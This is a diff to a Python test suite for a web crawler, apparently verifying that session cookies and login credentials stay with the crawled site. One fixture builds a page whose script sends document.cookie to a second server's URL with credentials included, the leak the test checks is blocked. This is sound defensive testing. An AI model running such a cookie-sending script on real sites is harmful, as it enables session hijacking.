@@ -75,7 +75,8 @@ def test_secrets_stay_with_the_site(serve, crawl, settings, env, workers):
 def test_secrets_stay_with_the_site_in_the_browser(chromium, serve, crawl):  # noqa: F811
     other = serve({"/lib.js": script("link('/a')"), "/moved.js": script("link('/b')")})
     scripts = f'<script src="{other.url}lib.js"></script><script src="/away.js"></script>'
-    code = f"fetch('{other.url}api?' + document.cookie, {{credentials: 'include'}}); fetch('/api').then(r => r.text()).then(link)"
+    code = f"""fetch("{other.url}api?" + document.cookie, {{credentials: "include"}});
+        fetch("/api").then((reply) => reply.text()).then(link)"""
     pages = {
         "/": Answer(shell(code) + scripts, headers={"Set-Cookie": f"session={SESSION}"}),
         "/away.js": redirect(other.url + "moved.js"),
@@ -84,7 +85,7 @@ def test_secrets_stay_with_the_site_in_the_browser(chromium, serve, crawl):  # n
     site = serve(fallback=locked(pages))
     result = crawl(site.url, DEBUG, ENVIRONMENT, render="auto")
     assert result.paths == ["/", "/a", "/b", "/c"]
-    assert {"/lib.js", "/moved.js", "/api?"} <= set(other.requested)
+    assert {"/lib.js", "/moved.js", "/api"} <= set(other.requested)
     assert_no_secret(result, other)
 
 
@@ -98,7 +99,7 @@ def test_start_url_that_leaves(serve, crawl):
 
 def test_wrong_password_says_what_to_do(serve, crawl):
     result = crawl(serve(fallback=locked({})).url, env=ENVIRONMENT | {"HTTPAUTH_PASS": "wrong-Zq8"})
-    assert result.code == 1 and "401" in result.said and "staging.md" in result.said
+    assert result.code == 1 and "401" in result.said and "login" in result.said
     assert_no_secret(result)
 
 
